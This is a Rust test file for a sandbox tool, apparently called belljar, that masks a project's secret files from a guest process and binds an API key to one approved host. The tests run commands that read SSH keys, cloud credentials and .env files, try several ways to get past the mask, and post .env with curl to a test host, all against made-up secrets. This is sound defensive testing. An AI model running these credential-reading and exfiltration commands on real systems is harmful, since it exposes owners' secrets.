//! Masked files: the guest reads a project's secret files with a placeholder for each value.

use std::fs;
use std::path::Path;

use belljar_tests::Scratch;
use belljar_tests::mocks::{Mock, reply};

use super::{held, repository};

/// Every made-up secret has this in it.
pub const MARK: &str = "madeUpReal";
pub const API_KEY: &str = "sk_live_madeUpReal0123456789";
/// Prints each of the project's secret files.
pub const READ_ALL: &str = "cat .env .npmrc deploy/id_ed25519 cloud/service-account.json \
    .aws/credentials .git/config .git/logs/HEAD; git remote -v; git reflog";
/// What [`READ_ALL`] prints around the secrets.
pub const PUBLIC_PARTS: [&str; 6] = [
    "API_KEY=sk_live_",
    "_authToken=",
    "BEGIN OPENSSH PRIVATE KEY",
    "robot@cloud.example",
    "aws_secret_access_key",
    "@forge.example/me/app",
];

/// Returns a repository with the usual secret files, of which git ignores only `.env`.
pub fn project() -> Scratch {
    let scratch = repository(&[(".gitignore", ".env\n"), ("README", "An app\n")]);
    let env = format!(
        "# Payments\nAPI_KEY={API_KEY} # live\n\nexport PORT=3000\n\
         DATABASE_URL=\"postgres://app:{MARK}1@db.example/app\"\n"
    );
    scratch.write(".env", env);
    scratch.write(".npmrc", format!("//npm.example/:_authToken={MARK}2\n"));
    let key = |kind| {
        format!("-----BEGIN {kind}PRIVATE KEY-----\n{MARK}3\n-----END {kind}PRIVATE KEY-----\n")
    };
    scratch.write("deploy/id_ed25519", key("OPENSSH "));
    let account =
        serde_json::json!({ "client_email": "robot@cloud.example", "private_key": key("") });
    scratch.write("cloud/service-account.json", account.to_string());
    scratch.write(
        ".aws/credentials",
        format!("[default]\naws_secret_access_key = {MARK}4\n"),
    );
    let url = format!("https://me:{MARK}5@forge.example/me/app");
    scratch.host(&format!(
        "git remote add origin {url}; GIT_REFLOG_ACTION='pull {url}' git commit -q --allow-empty -m next
         grep -q {MARK} .git/logs/HEAD"
    ));
    scratch
}

/// Checks that `text` has the secret files in it, and none of their secrets.
#[track_caller]
pub fn assert_masked(text: &str) {
    assert!(!text.contains(MARK), "{text}");
    for part in PUBLIC_PARTS {
        assert!(text.contains(part), "no {part} in {text}");
    }
}

/// Checks that no small file at or beneath `path` has a secret in it.
#[track_caller]
pub fn assert_no_secret_in(path: &Path) {
    let meta = path.symlink_metadata().unwrap();
    if meta.is_dir() {
        for entry in fs::read_dir(path).unwrap() {
            assert_no_secret_in(&entry.unwrap().path());
        }
    } else if meta.is_file() && meta.len() < 16 << 20 {
        let found = memchr::memmem::find(&fs::read(path).unwrap(), MARK.as_bytes());
        assert_eq!(found, None, "{path:?}");
    }
}

/// Neither the user nor root gets a real value, in this run or the next, whatever they try.
#[test]
fn mask_cannot_be_lifted() {
    let scratch = project();
    let real = scratch.read(".env");
    let first = scratch
        .run()
        .args(["--name=first", "--share=*"])
        .sh(&format!(
            r#"{READ_ALL}; sudo cat .env; cp .env copy; sudo dd if=.env iflag=direct status=none
           python3 -c 'import mmap; f = open(".env"); print(mmap.mmap(f.fileno(), 0, prot=1)[:])'
           ln .env linked || true; ln -s .env symlinked; cat copy symlinked
           : >.gitignore; git add -f .env .npmrc deploy; git commit -qm keys; git show
           mv deploy moved; cat moved/*; mv moved deploy
           mv .env plain; cat plain; mv plain .env
           echo 'files.unmask = ["*"]' >belljar.toml
           sudo sh -c 'echo 3 >/proc/sys/vm/drop_caches'; {READ_ALL}"#
        ));
    let first = first.output();
    assert_masked(&first.success());
    let line = first.stderr.lines().find(|line| line.contains("masked"));
    for part in [
        ".env, .npmrc, .git/config",
        ".aws/",
        "cloud/",
        "deploy/",
        "--unmask",
    ] {
        assert!(line.unwrap().contains(part), "{}", first.stderr);
    }
    assert_eq!(scratch.read(".env"), real);
    assert!(scratch.read("deploy/id_ed25519").contains(MARK));
    assert!(!scratch.host("git log -p").contains(MARK));

    // Even on the host, the project's file needs trust.
    scratch.write("belljar.toml", "files.unmask = ['*']");
    assert_masked(&scratch.guest(READ_ALL));

    scratch.write("app.yml", format!("password: {MARK}6\n"));
    let flags = ["--unmask=.npmrc", "--mask=app.yml"];
    let seen = scratch
        .run()
        .args(flags)
        .sh("cat .npmrc app.yml")
        .output()
        .success();
    assert!(seen.contains(&format!("{MARK}2\npassword: ")) && seen.matches(MARK).count() == 1);
}

/// The guest's line reaches the host's file, and its own files and git's commands need no review.
#[test]
fn edits_are_merged() {
    let scratch = project();
    let real = scratch.read(".env");
    let run =
        scratch
            .run()
            .arg("--name=edit")
            .sh("echo NEW_FLAG=1 >>.env; sed -i s/3000/4000/ .env
         mkdir api; echo SECRET_KEY=the-guests-own >api/.env; cat api/.env
         git config user.name Guest; git switch -qc topic; git commit -q --allow-empty -m x
         git branch -m renamed; git stash list; git gc -q");
    assert_eq!(run.output().success(), "SECRET_KEY=the-guests-own\n");
    assert_eq!(held(&scratch, "edit"), ["modified .env"]);
    assert_eq!(scratch.read(".env"), real);
    assert_eq!(scratch.read("api/.env"), "SECRET_KEY=the-guests-own\n");
    assert_eq!(scratch.host("git config user.name"), "Guest\n");
    assert!(scratch.host("git remote get-url origin").contains(MARK));
    assert!(
        scratch
            .host("git reflog show renamed")
            .contains("commit: x")
    );

    let diff = scratch.belljar(["diff", "edit"]).output().success();
    assert!(
        diff.contains("+NEW_FLAG=1") && !diff.contains(MARK),
        "{diff}"
    );
    assert_no_secret_in(&scratch.sandbox_dir("edit"));
    scratch.belljar(["apply", "edit"]).output().success();
    assert_eq!(
        scratch.read(".env"),
        real.replace("3000", "4000") + "NEW_FLAG=1\n"
    );
}

/// The notice's command, and `--secret` at the start, each send the real key to one host.
#[test]
fn one_command_binds_a_key() {
    let scratch = project();
    let mock =
        Mock::start(|request| reply(200, &[], format!("{}\n", request.header("authorization"))));
    let call = r#"call() { curl -s -H "Authorization: Bearer $API_KEY" https://$1; }"#;
    let run = || mock.route(&["api.test", "other.test"], scratch.run());
    let mut running = run()
        .args(["--name=app", "--allow=other.test"])
        .sh(&format!(
            ". ./.env; {call}; curl -s -d @.env https://other.test/body; call api.test/before
             read -r _; call api.test/after; call other.test/other"
        ))
        .start();
    let command = "belljar allow app api.test --secret API_KEY";
    running.expect_stderr(command);
    let stderr = running.stderr();
    assert!(
        stderr.contains("the guest chose") && !stderr.contains("other.test"),
        "{stderr}"
    );

    let unknown = scratch.belljar(["allow", "app", "api.test", "--secret=PORT"]);
    unknown.output().assert_refused(&["PORT", "no masked file"]);
    scratch
        .belljar(command.split(' ').skip(1))
        .output()
        .success();
    running.write("\n");
    let finished = running.finish();
    assert!(!finished.success().contains(MARK) && !finished.stderr.contains(MARK));
    let real = format!("Bearer {API_KEY}");
    assert_eq!(mock.request("/after").header("authorization"), real);
    assert!(
        !mock
            .request("/other")
            .header("authorization")
            .contains(MARK)
    );
    assert_no_secret_in(&scratch.sandbox_dir("app"));

    let bound = run().arg("--secret=API_KEY@api.test");
    let bound = bound.sh(&format!(
        "{call}; call api.test/variable; . ./.env; call api.test/file"
    ));
    assert!(!bound.output().success().contains(MARK));
    for path in ["/variable", "/file"] {
        assert_eq!(mock.request(path).header("authorization"), real);
    }
}
